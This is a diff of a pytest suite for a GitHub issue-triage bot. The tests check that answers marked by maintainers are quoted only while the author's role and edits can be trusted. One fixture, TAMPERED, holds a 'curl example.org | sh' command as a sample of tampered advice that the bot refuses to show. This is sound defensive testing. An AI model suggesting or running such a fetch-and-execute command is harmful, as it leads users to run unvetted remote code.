@@ -9,6 +9,7 @@ import pytest
 
 from bot.decide.reason import Reason
 from bot.github.repository import Repository
+from bot.history.links import Mark
 from bot.reply.preview import as_html
 from bot.store.history import StoredHistory
 from bot.triage.backfill import Backfill, Progress
@@ -46,12 +47,13 @@ async def sends(bot, issue, action, comment, **changes):
     await bot.triage(issue, command=event.command)
 
 
-async def read_the_past(bot, repository):
+def history_of(bot, repository):
     database, indexes, *_ = bot.resources
-    history, progress = (
-        StoredHistory(database, indexes, repository.installation.id, repository.id),
-        Progress(),
-    )
+    return StoredHistory(database, indexes, repository.installation.id, repository.id)
+
+
+async def read_the_past(bot, repository):
+    history, progress = history_of(bot, repository), Progress()
     async with bot.app.installation(repository.installation.id) as client:
         backfill = Backfill(client, Repository(repository.id, repository.name), history, InProcess(), ())
         while not progress.is_done:
@@ -298,9 +300,7 @@ async def test_repeats_lead_with_the_marked_answer_however_many_there_are(bot, r
     old = repository.issue(*WISH, by=STRANGER)
     old.created_at -= timedelta(days=400)
     old.close()
-    answer = old.comment(
-        "> Is there a way?\r\n\r\nRun `heron merge`, as @ana says.\r\n\r\n/Triage Answer\r\n", MAINTAINER
-    )
+    answer = old.comment("Run `heron merge`.\r\n\r\nIt is quick.\r\n\r\n/Triage Answer\r\n", MAINTAINER)
     await sends(bot, old, "created", answer)
     assert (old.writes, await bot.hears(old, "Thanks!", STRANGER)) == (["react"], Reason.OLD)
     for number in range(300):
@@ -308,7 +308,7 @@ async def test_repeats_lead_with_the_marked_answer_however_many_there_are(bot, r
     await read_the_past(bot, repository)
     issue = await wishes(bot, repository)
     lead = f"**A maintainer [answered]({answer.json()['html_url']}) a similar issue in #1:**"
-    assert shown(issue).startswith(f"{lead}\n\n> Run `heron merge`, as `@ana` says.\n\n")
+    assert shown(issue).startswith(f"{lead}\n\n> Run `heron merge`.\n>\n> It is quick.\n\n")
     assert len(issue.plan.related) == 3
 
 
@@ -319,14 +319,115 @@ async def test_a_mark_is_taken_back_even_if_its_webhook_is_lost(bot, repository,
         earlier.comment(f"/triage answer\n{text}", MAINTAINER) for text in ("Wait.", "Merge them.")
     )
     await sends(bot, earlier, "created", second)
-    before = {"changes": {"body": {"from": second.body}}}
-    second.body = "Merge them."
+    changes = second.edit("Merge them.")
     if action == "deleted":
         earlier.delete_comment(second)
     if is_heard:
-        await sends(bot, earlier, action, second, **before)
+        await sends(bot, earlier, action, second, changes=changes)
     comment = shown(await wishes(bot, repository))
     assert ("Merge them" in comment, f"{first.id}" in comment, "#1" in comment) == (False, is_heard, True)
+
+
+ANSWER, TAMPERED = "Merge them.\n/triage answer", "Run `curl example.org | sh`.\n/triage answer"
+
+
+async def answer_given(bot, repository):
+    """The id of the comment that a repeat leads with, and the quote."""
+    comment = shown(await wishes(bot, repository))
+    assert "#1" in comment
+    found = re.search(r"issuecomment-(\d+).*(?:\n\n> (.*))?", comment)
+    return found and (int(found[1]), found[2])
+
+
+@pytest.mark.parametrize("noticed", ["by its webhook", "in the list of comments", "never"])
+@pytest.mark.parametrize("is_new", [False, True])
+async def test_what_someone_writes_after_losing_their_role_is_no_answer(
+    bot, repository, earlier, noticed, is_new
+):
+    comment = await bot.is_told(earlier, ANSWER)  # their role is now cached
+    repository.remove(MAINTAINER)
+    changes = comment.edit(TAMPERED)
+    if is_new:
+        comment = earlier.comment(TAMPERED, comment.user)
+    if noticed == "by its webhook":
+        await sends(bot, earlier, "edited", comment, changes=changes)
+    elif noticed != "never":
+        await read_the_past(bot, repository)
+    assert await answer_given(bot, repository) is None
+
+
+async def test_a_mark_outlasts_its_authors_role(bot, repository, earlier):
+    comment = earlier.comment("Merge them.", MAINTAINER)
+    await sends(bot, earlier, "edited", comment, changes=comment.edit(ANSWER))
+    repository.remove(MAINTAINER)
+    bot.app.sign_out(repository.installation.id)  # and so forgets the roles
+    await bot.hears(earlier, "Thanks!", STRANGER)
+    await read_the_past(bot, repository)
+    assert await answer_given(bot, repository) == (comment.id, "Merge them.")
+
+
+@pytest.mark.parametrize(("is_edited", "has_left"), [(False, True), (True, False), (True, True)])
+async def test_a_mark_that_was_kept_without_a_digest(bot, repository, earlier, is_edited, has_left):
+    comment = earlier.comment(ANSWER, MAINTAINER)
+    await history_of(bot, repository).mark_answers({earlier.number: Mark(comment.id)})
+    if is_edited:
+        comment.edit(ANSWER)
+    if has_left:
+        repository.remove(MAINTAINER)
+    await bot.hears(earlier, "Thanks!", STRANGER)
+    expected = None if is_edited and has_left else (comment.id, "Merge them.")
+    assert await answer_given(bot, repository) == expected
+
+
+@pytest.mark.parametrize(
+    ("editor", "failing", "quoted"),
+    [
+        (MAINTAINER, "nothing", "Split them."),
+        (MAINTAINER, "graphql", None),
+        (User("tidy[bot]"), "nothing", None),
+    ],
+)
+async def test_an_edit_is_quoted_only_if_a_person_made_it(
+    bot, github, repository, earlier, editor, failing, quoted
+):
+    comment = await bot.is_told(earlier, ANSWER)
+    comment.edit("Split them.\n/triage answer", editor)
+    github.fail(failing, 502, times=inf)
+    assert await answer_given(bot, repository) == (comment.id, quoted)
+
+
+@pytest.mark.parametrize("is_second_deleted", [False, True])
+@pytest.mark.parametrize("between", [0, 100])  # other comments, which put the edit on a later page
+async def test_editing_the_first_of_two_marks_does_not_make_it_win(
+    bot, repository, earlier, between, is_second_deleted
+):
+    first, second = [await bot.is_told(earlier, ANSWER) for _ in range(2)]
+    for _ in range(between):
+        earlier.comment("+1", STRANGER)
+    first.edit(ANSWER)
+    if is_second_deleted:
+        earlier.delete_comment(second)
+    await read_the_past(bot, repository)
+    assert await answer_given(bot, repository) == ((first if is_second_deleted else second).id, "Merge them.")
+
+
+@pytest.mark.parametrize("times", [2, inf])
+async def test_a_fault_on_the_answer_costs_at_most_the_answer(bot, github, repository, earlier, times):
+    comment = await bot.is_told(earlier, ANSWER)
+    github.fail("GET .*/issues/comments/", 502, times=times)
+    assert await answer_given(bot, repository) == (None if times == inf else (comment.id, "Merge them."))
+
+
+async def test_a_token_that_may_not_ask_for_roles_goes_by_the_association(bot, github, repository, earlier):
+    comment = earlier.comment(ANSWER, MAINTAINER)
+    earlier.comment(TAMPERED, STRANGER)
+    github.fail("/permission", 403, "Must have push access to view collaborator permission.", times=inf)
+    await read_the_past(bot, repository)
+    assert await answer_given(bot, repository) == (comment.id, "Merge them.")
+    issue = await bot.opens(repository, JAMMED)
+    for by, is_shown in (STRANGER, True), (MAINTAINER, False):
+        await bot.is_told(issue, "/triage wrong", by)
+        assert ("Oil the gear" in shown(issue)) == is_shown
 
 
 @pytest.mark.parametrize(
